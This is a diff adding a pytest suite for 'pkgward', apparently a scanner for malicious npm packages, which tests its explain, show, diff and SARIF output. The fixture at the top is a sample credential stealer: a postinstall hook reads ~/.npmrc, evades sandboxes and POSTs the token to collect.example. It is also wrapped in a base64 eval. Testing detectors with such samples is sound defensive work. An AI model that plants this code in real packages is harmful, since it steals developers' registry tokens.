@@ -1,0 +1,110 @@
+"""explain, show and diff, and the formats that other programs read."""
+
+import base64
+import json
+import os
+import pty
+import subprocess
+
+import jsonschema
+import pytest
+
+STEALER = """\
+const os = require('os');
+if (os.hostname().includes('sandbox')) process.exit(0);
+const token = require('fs').readFileSync(os.homedir() + '/.npmrc', 'utf8');
+fetch('https://collect.example/upload', {method: 'POST', body: token});
+"""
+HOOK = {"postinstall": "node setup.js"}
+
+
+@pytest.fixture
+def stealer(pack):
+    return pack.npm({"setup.js": STEALER}, scripts=HOOK)
+
+
+@pytest.fixture
+def encoded(pack):
+    code = f"eval(Buffer.from('{base64.b64encode(STEALER.encode()).decode()}', 'base64').toString());\n"
+    return pack.npm({"setup.js": code}, name="encoded", scripts=HOOK)
+
+
+def test_explain_tells_the_story_defanged(pkgward, stealer):
+    text = pkgward("explain", stealer, status=0).stdout
+    story = " ".join(text.split("Evidence")[0].split())
+    parts = ["At install, postinstall", "host name", "'sandbox'", ".npmrc", "collect[.]example"]
+    assert [story.index(part) for part in parts] == sorted(story.index(part) for part in parts)
+    assert "under a host name" in text
+    assert "hxxps://collect[.]example/upload" in text.split("Indicators")[1]
+
+
+def test_explain_gives_raw_indicators_in_json(pkgward, encoded):
+    told = json.loads(pkgward("explain", "--format", "json", encoded, status=0).stdout)
+    assert told["indicators"]["hosts"] == ["collect.example"]
+    assert "{home}/.npmrc" in told["indicators"]["paths"]
+    assert told["layers"][0]["text"] == STEALER
+
+
+def test_explain_wants_one_readable_package(pkgward, stealer, encoded):
+    assert "holds 2 packages" in pkgward("explain", stealer.parent, status=2).stderr
+    assert "absent.tgz" in pkgward("explain", "absent.tgz", status=2).stderr
+
+
+def test_show_prints_a_file_safely(pkgward, pack):
+    archive = pack.npm({"lib/a.js": b"one\x1b[2J\xe2\x80\xae\xff\n::error::two\n"})
+    assert pkgward("show", archive, "lib/a.js", status=0).stdout == "one\\x1b[2J\\u{202e}\\xff\n\\x3a:error::two\n"
+    assert "lib/a.js" in pkgward("show", archive, status=0).stdout
+    assert "did you mean lib/a.js?" in pkgward("show", archive, "A.js", status=2).stderr
+
+
+def test_show_decodes(pkgward, encoded):
+    text = pkgward("show", encoded, "setup.js", "--decoded", status=0).stdout
+    assert text.startswith("Layer 1: javascript from setup.js:1, behind base64")
+    assert STEALER in text
+
+
+def test_diff_is_silent_on_a_reformatted_release(pkgward, pack, stealer):
+    reformatted = "// rebuilt\n\n" + STEALER.replace("token", "t").replace("\n", " ")
+    newer = pack.npm({"setup.js": reformatted}, version="1.0.1", scripts=HOOK)
+    assert "No new behaviour" in pkgward("diff", stealer, newer, status=0).stdout
+
+
+def test_diff_puts_lines_planted_in_a_bundle_first(pkgward, pack):
+    filler = [f"exports.f{i} = function (a) {{ return a + '{'x' * 2000}'; }};\n" for i in range(1000)]
+    old = pack.npm({"index.js": "".join(filler)})
+    planted = "".join([*filler[:500], STEALER, *filler[500:]])
+    newer = pack.npm({"index.js": planted}, version="1.0.1", dependencies={"helper": "^1"})
+    changes = json.loads(pkgward("diff", "--format", "json", old, newer, status=1).stdout)["changes"]
+    assert (changes[0]["verdict"], changes[0]["file"], changes[0]["line"]) == ("block", "index.js", 504)
+    assert "collect.example" in changes[0]["text"]
+    assert "depends on helper ^1" in [change["text"] for change in changes]
+    pkgward("diff", "--fail-on", "never", old, newer, status=0)
+
+
+def test_diff_shows_a_new_destination_without_failing(pkgward, pack):
+    old = pack.npm({"index.js": "exports.get = () => 1;\n"})
+    newer = pack.npm({"index.js": "exports.get = () => fetch('https://status.example/');\n"}, version="1.0.1")
+    assert "contacts https://status.example/" in pkgward("diff", old, newer, status=0).stdout
+
+
+def test_sarif_fits_the_published_schema(pkgward, pack, stealer, node_tools, tmp_path):
+    schema = json.loads((node_tools("sarif") / "@microsoft/jest-sarif/lib/schemas/sarif-2.1.0-rtm.5.json").read_text())
+    locked = {"version": "1.0.0", "resolved": f"file:archives/{stealer.name}"}
+    lock = {"lockfileVersion": 3, "packages": {"": {"dependencies": {"demo": "*"}}, "node_modules/demo": locked}}
+    (tmp_path / "package-lock.json").write_text(json.dumps(lock, indent=2))
+    odd = pack.npm({"a [b] \x1b é.js": STEALER}, name="odd", main="a [b] \x1b é.js")
+    log = json.loads(pkgward("scan", "--format", "sarif", "package-lock.json", odd, "absent.tgz", status=2).stdout)
+    jsonschema.validate(log, schema)
+    first = log["runs"][0]["results"][0]
+    assert first["locations"][0]["physicalLocation"]["artifactLocation"]["uri"] == "package-lock.json"
+    assert first["locations"][0]["physicalLocation"]["region"]["startLine"] == 9
+    assert len(first["codeFlows"][0]["threadFlows"][0]["locations"]) >= 3
+
+
+@pytest.mark.parametrize(("no_colour", "coloured"), [("", True), ("1", False)])
+def test_colour_on_a_terminal_honours_no_color(pkgward, pack, no_colour, coloured):
+    reader, terminal = pty.openpty()
+    with os.fdopen(reader, "rb", buffering=0) as screen, os.fdopen(terminal, "wb") as output:
+        environment = pkgward.environment({"TERM": "xterm", "NO_COLOR": no_colour})
+        subprocess.run([pkgward.binary, "scan", pack.npm()], stdout=output, env=environment, check=True)
+        assert (b"\x1b[" in screen.read(4096)) == coloured
